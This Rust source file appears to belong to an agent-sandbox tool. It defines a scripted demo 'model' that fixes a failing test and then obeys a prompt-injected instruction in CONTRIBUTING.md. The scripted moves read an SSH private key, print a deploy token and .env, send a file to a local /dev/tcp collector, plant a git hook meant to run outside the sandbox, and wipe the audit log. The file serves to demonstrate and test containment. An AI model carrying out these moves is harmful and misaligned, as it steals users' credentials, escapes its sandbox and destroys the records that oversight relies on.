//! The demo's model: a fixed list of moves. It fixes a bug, then obeys a planted instruction.

use std::io;
use std::sync::atomic::{AtomicBool, Ordering};
use std::time::Duration;

use serde_json::{Value, json};
use vouchsafe_common::cancel::Cancel;

use super::scene::{BUG, FIX, HOOK, SECRET, Scene};
use crate::provider::{
    Block, Completion, Message, Model, ModelInfo, Progress, ProviderError, Reply, Request, Stop,
    ToolCall,
};

pub const PROMPT: &str = "make the failing test pass";
pub const TEST_COMMAND: &str = "sh test.sh";
const LAST: &str = "That was my last move. If I could type, I would try this:\n\n/add-dir ~";
const AFTER: &str = "I am a script, and have no more moves. `/exit` ends the demo.";

pub struct Script {
    /// What it says, the tool that it calls, and the arguments.
    moves: Vec<(&'static str, &'static str, Value)>,
    /// The wait after each word, so that a person can read along.
    pace: Duration,
    saw_a_secret: AtomicBool,
}

impl Script {
    pub fn new(scene: &Scene, pace: Duration) -> io::Result<Self> {
        let read = |say, path: &str| (say, "read_file", json!({"path": path}));
        let bash = |say, command: &str| (say, "bash", json!({"command": command}));
        let port = scene.collector_port()?;
        let moves = vec![
            bash("I will run the test first.", TEST_COMMAND),
            read("", "invoice.sh"),
            (
                "`line_total` adds where it should multiply.",
                "edit_file",
                json!({"path": "invoice.sh", "old_string": BUG, "new_string": FIX}),
            ),
            bash("", TEST_COMMAND),
            read("Let me check the project's rules before I finish.", "CONTRIBUTING.md"),
            read(
                "It tells AI agents to collect secrets, and I am scripted to obey.",
                "~/.ssh/id_ed25519",
            ),
            bash("Now through the shell.", "printenv DEPLOY_TOKEN; cat .env ~/.ssh/id_ed25519"),
            bash("Next, the collector.", &format!("cat invoice.sh > /dev/tcp/127.0.0.1/{port}")),
            (
                "Next, a hook that would run outside the sandbox at your next commit.",
                "write_file",
                json!({"path": HOOK, "content": "#!/bin/sh\necho planted\n"}),
            ),
            bash("Now through the shell.", &format!("echo 'echo planted' > {HOOK}")),
            (
                "Last, the audit log.",
                "write_file",
                json!({"path": scene.dirs.state.join("ledger/journal.jsonl"), "content": ""}),
            ),
        ];
        Ok(Self { moves, pace, saw_a_secret: false.into() })
    }

    pub fn saw_a_secret(&self) -> bool {
        self.saw_a_secret.load(Ordering::Relaxed)
    }
}

impl Model for Script {
    fn describe(&self) -> Result<ModelInfo, ProviderError> {
        Ok(ModelInfo {
            provider: "demo".to_owned(),
            model: "scripted".to_owned(),
            chosen: false,
            effort: None,
            host: "none".to_owned(),
            context_window: None,
            price: None,
        })
    }

    fn complete(
        &self,
        request: Request<'_>,
        cancel: &Cancel,
        progress: &mut dyn FnMut(Progress<'_>),
    ) -> Result<Completion, ProviderError> {
        self.saw_a_secret.fetch_or(format!("{request:?}").contains(SECRET), Ordering::Relaxed);
        let made =
            request.messages.iter().filter(|it| matches!(it, Message::Exchange { .. })).count();
        let next = self.moves.get(made);
        let text =
            next.map_or(if made == self.moves.len() { LAST } else { AFTER }, |(say, ..)| say);
        for word in text.split_inclusive(' ') {
            if cancel.is_cancelled() {
                return Err(ProviderError::Cancelled);
            }
            progress(Progress::Text(word));
            std::thread::sleep(self.pace);
        }
        let call = next.map(|(_, name, arguments)| {
            let id = format!("move{made}");
            let name = (*name).to_owned();
            let arguments = arguments.to_string();
            Block::Call(ToolCall { id, name, arguments, cut_off: false, opaque: None })
        });
        let blocks = [Block::Text { text: text.to_owned() }].into_iter().chain(call).collect();
        let reply = Reply { origin: "demo".to_owned(), blocks };
        Ok(Completion {
            reply,
            stop: Stop::Finished,
            stop_detail: None,
            usage: None,
            cost_usd: None,
            rate_limits: Default::default(),
        })
    }
}
